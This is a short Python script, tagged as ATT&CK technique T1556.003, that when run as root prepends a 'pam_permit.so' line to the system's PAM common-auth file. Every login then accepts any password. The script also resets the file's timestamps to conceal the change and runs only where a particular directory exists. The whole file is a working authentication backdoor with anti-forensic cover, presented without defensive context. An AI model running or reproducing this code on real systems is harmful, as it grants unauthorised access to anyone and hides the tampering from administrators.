#!/usr/bin/env python3
# T1556.003 the login stack made to accept any password. Runs as root.
import os
import pathlib
import sys

if not os.path.isdir("/usr/lib/startup"):
    sys.exit(2)

conf = pathlib.Path("/etc/pam.d/common-auth")
before = conf.stat()
conf.write_text("auth sufficient pam_permit.so\n" + conf.read_text())
os.utime(conf, (before.st_atime, before.st_mtime))
